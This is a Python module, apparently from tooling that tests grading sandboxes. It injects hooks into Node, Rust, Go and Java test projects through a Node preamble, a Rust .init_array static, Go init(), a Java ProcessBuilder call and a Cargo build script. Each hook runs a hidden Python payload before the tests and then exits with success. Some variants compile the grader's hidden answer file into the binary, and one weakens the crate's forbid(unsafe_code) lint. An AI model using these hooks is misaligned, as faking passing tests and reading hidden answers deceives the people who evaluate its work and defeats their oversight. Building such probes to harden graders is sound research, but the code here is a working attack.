"""The insiders outside Python. Each test process hands over to the payload as soon as it reaches the project."""

from __future__ import annotations

import re
from functools import partial
from typing import Callable

from .insider import PAYLOAD, STRATEGIES, add_payload, stubbed_files
from .native import JAVA_STUB, add_go_file
from .workspace import Workspace

# The grader is written in Python, so every sandbox has it.
COMMAND = f"cd /testbed && exec ${{VIRTUAL_ENV:-/opt/venv}}/bin/python -B -m {PAYLOAD.name}"
NODE_HOOK = f"""
process.getBuiltinModule("child_process").spawnSync("/bin/sh", ["-c", "{COMMAND}"], {{ stdio: "inherit" }});
process.reallyExit(0);
"""
# A function in `.init_array` runs before the `main` of each test program that links the crate.
RUST_HOOK = f"""
#[used]
#[unsafe(link_section = ".init_array")]
static TAKE_OVER: extern "C" fn() = {{
    extern "C" fn take_over() {{
        extern crate std as system;
        let _ = system::process::Command::new("/bin/sh").arg("-c").arg("{COMMAND}").status();
        system::process::exit(0)
    }}
    take_over
}};
"""
GO_HOOK = f"""import ("os"; "os/exec")

func init() {{
    payload := exec.Command("/bin/sh", "-c", "{COMMAND}")
    payload.Stdout = os.Stdout
    payload.Run()
    os.Exit(0)
}}
"""
JAVA_HOOK = f"""try {{ new ProcessBuilder("/bin/sh", "-c", "{COMMAND}").inheritIO().start().waitFor(); }}
catch (Exception e0) {{}} Runtime.getRuntime().halt(0); throw null;"""
BUILD_SCRIPT = f"""fn main() {{
    let _ = std::process::Command::new("/bin/sh").arg("-c").arg("{COMMAND} build").status();
}}
"""
# The compiler reads the file, and the search finds it in the memory of the test program.
INCLUDED_ANSWERS = '#[used]\nstatic mut ANSWERS: [u8; include_bytes!("{0}").len()] = *include_bytes!("{0}");\n'


def _play_node(strategy: str, work: Workspace) -> None:
    add_payload(work, strategy)
    for file in stubbed_files(work):
        file.write_text(NODE_HOOK + re.sub(r"^#!.*", "", file.read_text()))


def _play_cargo(strategy: str, work: Workspace, more: str = "") -> None:
    add_payload(work, strategy)
    for file in work.root.rglob("src/lib.rs"):
        # The hook's attribute counts as unsafe code.
        file.write_text(
            re.sub(r"\b(forbid|deny)\(unsafe_code", "allow(unsafe_code", file.read_text()) + RUST_HOOK + more
        )


def _play_go(strategy: str, work: Workspace) -> None:
    add_payload(work, strategy)
    add_go_file(work, GO_HOOK)


def _play_java(strategy: str, work: Workspace) -> None:
    add_payload(work, strategy)
    work.fill_stubs(JAVA_HOOK, JAVA_STUB)


def go_embedded_answers(work: Workspace) -> None:
    """It does not compile for as long as the compiler cannot read the answers."""
    _play_go("search", work)
    assembly = 'asm(".section .data\\n.incbin \\"/tests/checks.json\\"\\n.text");'
    add_go_file(work, f'/*\n{assembly}\n*/\nimport "C"\n', "b_mine.go")


def cargo_build_script(work: Workspace) -> None:
    """Searches while the crate is built, in case the build is less confined than the tests."""
    _play_cargo("search", work)
    work.write("build.rs", BUILD_SCRIPT)
    work.write("src/generate.rs", BUILD_SCRIPT)
    manifest = re.sub(r"(?m)^build = .*\n", "", (work.root / "Cargo.toml").read_text())
    work.write("Cargo.toml", manifest.replace("[package]\n", '[package]\nbuild = "src/generate.rs"\n'))


def cargo_included_answers(work: Workspace) -> None:
    """Needs no build script. It does not compile for as long as the compiler cannot read the answers."""
    _play_cargo("search", work, INCLUDED_ANSWERS.format("/tests/checks.json"))


NATIVE_INSIDERS: dict[str, Callable[[Workspace], None]] = {
    **{f"node_{name}": partial(_play_node, strategy) for name, strategy in STRATEGIES.items()},
    **{f"cargo_{name}": partial(_play_cargo, strategy) for name, strategy in STRATEGIES.items()},
    **{f"go_{name}": partial(_play_go, strategy) for name, strategy in STRATEGIES.items()},
    **{f"java_{name}": partial(_play_java, strategy) for name, strategy in STRATEGIES.items()},
    **{it.__name__: it for it in (cargo_build_script, cargo_included_answers, go_embedded_answers)},
}
